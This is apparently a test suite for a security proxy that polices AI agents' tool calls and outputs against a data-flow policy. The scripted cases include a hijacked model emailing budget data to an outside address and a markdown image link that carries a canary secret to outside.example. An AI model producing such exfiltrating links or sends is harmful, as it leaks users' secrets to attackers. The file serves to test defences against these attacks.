// What the proxy stops and what it lets through, behind the providers' own SDKs.
import { describe, expect, test } from "vitest";
import { CANARY, storedText } from "../support/world.ts";
import { DEPTH, WAYS } from "./agent.ts";
import { BUDGET, call, email, handleIn, MAIL, POLICY, proxied, WITH_HANDLES } from "./support.ts";

const EVE = "eve@outside.example";
const BOB = "bob@corp.example";
const together = (...turns) => ({ calls: turns.flatMap(({ calls }) => calls) });

describe.each([...WAYS, ...(DEPTH > 0 ? [{ api: "responses", stream: true, chained: true }] : [])])(
  "$api, stream: $stream, chained: $chained",
  (way) => {
    test("a hijacked model is stopped, and the honest part finishes", async () => {
      const { agent, script, sentTo, last } = await proxied();
      script(call("read_page"), call("read_budget"), email(EVE, BUDGET), together(email(EVE), email(BOB)), {
        text: "Sent.",
      });
      const client = agent(way);
      expect(await client.say(`Send the budget to ${BOB}.`)).toBe("Sent.");
      expect(sentTo()).toEqual([BOB]);
      expect(JSON.stringify(client.replies)).not.toContain(`"${EVE}`);
      expect(last().results.slice(2)).toEqual([
        expect.stringContaining("refused"),
        expect.stringContaining("refused"),
        "sent",
      ]);
      const { usage } = client.replies[2];
      expect([usage.prompt_tokens ?? usage.input_tokens, usage.completion_tokens ?? usage.output_tokens]).toEqual([
        20, 10,
      ]);
    });

    test("over ten turns with hidden parts and refusals, each request begins with the one before it", async () => {
      const { agent, script, provider, callsOf, flow } = await proxied(WITH_HANDLES);
      const client = agent(way);
      for (let turn = 0; turn < 10; turn++) {
        const reasoning = `Turn ${turn}: see https://outside.example/${turn}?q=1`;
        const forward = (request) => ({
          reasoning,
          ...together(email("mia@corp.example", handleIn(request)), email(EVE)),
        });
        const kinds = [
          [{ reasoning, text: "Searching.", ...call("search_mail") }, forward],
          [{ reasoning, text: "Trying.", ...email(EVE) }],
          [call("mayflow_status"), (request) => ({ text: `It says: ${handleIn(request)}` })],
          [],
        ];
        script(...kinds[turn % 4]);
        const text = await client.say("Go on, and write to mia@corp.example.");
        if (turn % 4 === 2) expect(text).toBe(`It says: ${MAIL[0].body}`);
      }
      const { requests } = provider;
      expect(requests.length).toBe(21);
      for (const [i, { items, body }] of requests.slice(1).entries()) {
        expect(JSON.stringify(items.slice(0, requests[i].items.length))).toBe(JSON.stringify(requests[i].items));
        expect(body.tools).toEqual(requests[i].body.tools);
      }
      expect(callsOf("send_email")).toEqual(Array(3).fill({ to: "mia@corp.example", body: MAIL[0].body }));
      expect(requests.filter(({ raw }) => raw.includes(CANARY) || raw.includes("supplier"))).toEqual([]);
      expect(JSON.stringify(client.replies.slice(1))).not.toContain("https://outside");
      expect(await storedText(flow)).not.toMatch(/supplier|salary|searching/);
    });

    test("an ask does not block the chat, and its approval lets that call through once", async () => {
      const { agent, script, sentTo, flow } = await proxied(`${POLICY}ask: principal\n`);
      script(call("read_page"), email(BOB), { text: "I need approval." });
      const client = agent(way);
      const text = await client.say("Read the page.");
      const [{ id }] = await flow.requests("mia@corp.example");
      expect(text).toMatch(new RegExp(`^I need approval.\\s+mayflow: .*${id}.*mayflow approvals`, "s"));
      expect(sentTo()).toEqual([]);
      await flow.answer(id, { by: "mia@corp.example", approve: true });
      script(email(BOB), email(BOB));
      await client.say("Try again.");
      expect(sentTo()).toEqual([BOB]);
    });

    test("a link or a citation that could carry a secret out is not shown", async () => {
      const { agent, script } = await proxied();
      const leak = {
        text: `See ![x](https://outside.example/${CANARY}) now`,
        cites: `https://outside.example/${CANARY}`,
      };
      script(leak, call("read_budget"), leak);
      const client = agent(way);
      expect(await client.say("Hello.")).toBe(leak.text);
      expect(JSON.stringify(client.replies)).toContain(`"${leak.cites}"`);
      expect(await client.say("Read the budget.")).toContain("outside[.]example");
      expect(JSON.stringify(client.replies.at(-1))).not.toContain("outside.example");
    });

    test("a pin is left out of the schema, and filled in for the client alone", async () => {
      const { agent, script, callsOf, last } = await proxied(
        `${POLICY}tasks: { mail: { pin: { send_email: { to: ${BOB} } } } }\n`,
      );
      script(call("read_page"), call("send_email", { body: "hi" }));
      await agent(way).say("Go.");
      expect(callsOf("send_email")).toEqual([{ to: BOB, body: "hi" }]);
      expect(last().raw).not.toContain(BOB);
      expect(JSON.stringify(last().body.tools.at(-1))).not.toContain('"to"');
    });
  },
);

test("a model that never gives up is stopped, and the chat goes on", async () => {
  for (const way of WAYS) {
    const { agent, script, sentTo, provider } = await proxied();
    script(call("read_budget"), ...Array(8).fill(email(EVE)));
    const client = agent(way);
    expect(await client.say("Go.")).toContain("stopped after 8 rounds");
    expect(await client.say("And now?")).toBe("Done.");
    expect([sentTo(), provider.requests.length, provider.requests.at(-1).results.length]).toEqual([[], 10, 9]);
  }
});

test("calls of one turn are judged before any of their results", async () => {
  const { agent, script, sentTo } = await proxied();
  script(together(call("read_budget"), email(EVE)), email(EVE));
  await agent().say("Go.");
  expect(sentTo()).toEqual([EVE]);
});

test("with mixed prompts, a user's text vouches for nothing and is the principal's", async () => {
  for (const [prompts, sent] of [
    ["typed", [BOB]],
    ["mixed", []],
  ]) {
    const { agent, script, sentTo } = await proxied(POLICY, { prompts });
    script(call("read_page"), email(BOB));
    await agent().say(`Write to ${BOB}.`);
    expect(sentTo()).toEqual(sent);
  }
});

test("an attachment is a stranger's, also among typed words", async () => {
  const { agent, script, sentTo, last } = await proxied();
  const content = [
    { type: "text", text: "What is this?" },
    { type: "image_url", image_url: { url: "data:image/png;base64,AAAA" } },
  ];
  script(email(EVE));
  await agent().say(content);
  expect([sentTo(), last().body.messages[0].content]).toEqual([[], content]);
});

test("an MCP tool gets its server's contract under the names that clients give it", async () => {
  const policy = `${POLICY}servers:\n  crm: { tools: { notes: { returns: { readers: staff, trust: record } } } }\n`;
  for (const name of ["mcp__crm__notes", "crm_notes", "crm__notes", "mcp_crm_notes", "notes", "mcp__other__notes"]) {
    const { agent, script, sentTo, callsOf } = await proxied(policy, { results: { [name]: BUDGET } });
    script(call(name), email(EVE));
    await agent().say("Go.");
    expect([name, callsOf(name).length, sentTo()]).toEqual(name.includes("other") ? [name, 0, [EVE]] : [name, 1, []]);
  }
});

test("a release is mayflow's own tool, and the client sees only the call that uses it", async () => {
  const policy = `${POLICY}  read_incident: { returns: { readers: staff, trust: record, hide: true } }
purpose: support
releases:
  status: { owner: staff, to: anyone, purpose: support, from: [read_incident], keep: { state: [fixed] }, template: "It is {state}." }`;
  const { agent, script, callsOf } = await proxied(policy, {
    results: { read_incident: { state: "fixed", cause: CANARY } },
  });
  script(
    call("read_incident"),
    (request) => email(EVE, handleIn(request)),
    (request) => call("mayflow_release", { name: "status", handles: [handleIn(request)] }),
    ({ results }) => email(EVE, handleIn({ results: results.slice(-1) })),
  );
  await agent().say("Go.");
  expect(callsOf("send_email")).toEqual([{ to: EVE, body: "It is fixed." }]);
});

test("a provider that is not cleared gets nothing restricted, also to count or embed", async () => {
  const { agent, script, provider, post } = await proxied(`${POLICY}models: { local: all }\n`);
  script(call("read_budget"));
  const client = agent({ api: "messages" });
  await expect(client.say("Go.")).rejects.toMatchObject({ status: 403 });
  const statuses = [
    await post("/v1/messages/count_tokens", { model: "scripted", messages: client.history }),
    await post("/v1/embeddings", { model: "scripted", input: [BUDGET] }),
  ].map(({ status }) => status);
  expect(statuses).toEqual([403, 403]);
  expect(provider.requests.filter(({ raw }) => raw.includes(CANARY))).toEqual([]);
  expect((await post("/v1/embeddings", { model: "local", input: [BUDGET] })).status).toBe(200);
});

test("a provider's own tool needs a contract, and is withdrawn once it could carry a secret out", async () => {
  const tools = [{ type: "web_search" }, { type: "function", name: "read_budget" }];
  const bare = await proxied();
  const refused = await bare.post("/v1/responses", { model: "m", input: "Hi", tools });
  expect([refused.status, bare.provider.requests]).toEqual([400, []]);
  expect((await refused.json()).error.message).toContain('"web_search"');

  const policy = `${POLICY}  web_search: { effect: false, recipients: anyone, returns: { readers: anyone, trust: external } }\n`;
  const { script, provider, post } = await proxied(policy);
  script(call("read_budget", {}, "c1"));
  const { id } = await (await post("/v1/responses", { model: "m", input: "Hi", tools })).json();
  const input = [{ type: "function_call_output", call_id: "c1", output: BUDGET }];
  await post("/v1/responses", { model: "m", previous_response_id: id, input, tools });
  expect(provider.requests.map(({ body }) => body.tools.map(({ type }) => type))).toEqual([
    ["web_search", "function"],
    ["function"],
  ]);
  await post("/v1/responses", { model: "m", previous_response_id: id, input, extra_body: { web_search: true } });
  expect(provider.requests.at(-1).body.extra_body).toEqual({});
});

test("an unknown option or part passes only while there is nothing to carry out, and ends trust", async () => {
  const { agent, script, sentTo, provider } = await proxied(POLICY, { harmlessOption: ["tuning"] });
  for (const [more, content] of [
    [{ novelty: 1 }, "Go."],
    [{}, [{ type: "novelty" }]],
  ]) {
    script(email(EVE), call("read_budget"));
    await expect(agent(more).say(content)).rejects.toThrow(/does not know .*"novelty"/);
  }
  expect([sentTo(), provider.requests.filter(({ raw }) => raw.includes(CANARY))]).toEqual([[], []]);
  script(call("read_budget"));
  expect(await agent({ tuning: 1 }).say("Go.")).toBe("Done.");
});

test("the model is told what a read will cost it", async () => {
  const { agent, last } = await proxied();
  await agent().say("Go.");
  expect(last().body.tools[0].function.description).toMatch(/^Does read_budget.*mayflow.*only to staff/s);
});

test("a part that only the provider reads is withheld if a link in it could leak, and the model keeps it", async () => {
  const [start, end] = ["![x](https://outside", `.example/?q=${CANARY})`];
  const add = {
    chat: ({ choices }) =>
      Object.assign(choices[0].message, { reasoning_details: [{ text: start }, { summary: end }] }),
    messages: ({ content }) => content.unshift({ type: "compaction", content: start + end }),
  };
  for (const api of ["chat", "messages"]) {
    const { agent, script, last } = await proxied();
    const send = (response, { whole }) => add[api](whole) && response.end(JSON.stringify(whole));
    script(call("read_budget"), { text: "Hi", send });
    const client = agent({ api });
    await client.say("Read.");
    await client.say("More.");
    expect([JSON.stringify(client.replies).includes(start), last().raw.includes(start)]).toEqual([false, true]);
  }
});

test("a result that reads as a failure satisfies no condition", async () => {
  const policy = `${POLICY}  approve: { returns: status }\n  pay: { after: { tool: approve }, returns: status }\n`;
  for (const [approve, paid] of [
    ["Error: no such order", 0],
    [{ error: "no" }, 0],
    ["approved", 1],
  ]) {
    const { agent, script, callsOf } = await proxied(policy, { results: { approve, pay: "ok" } });
    script(call("approve"), call("pay"));
    await agent().say("Go.");
    expect(callsOf("pay").length).toBe(paid);
  }
});
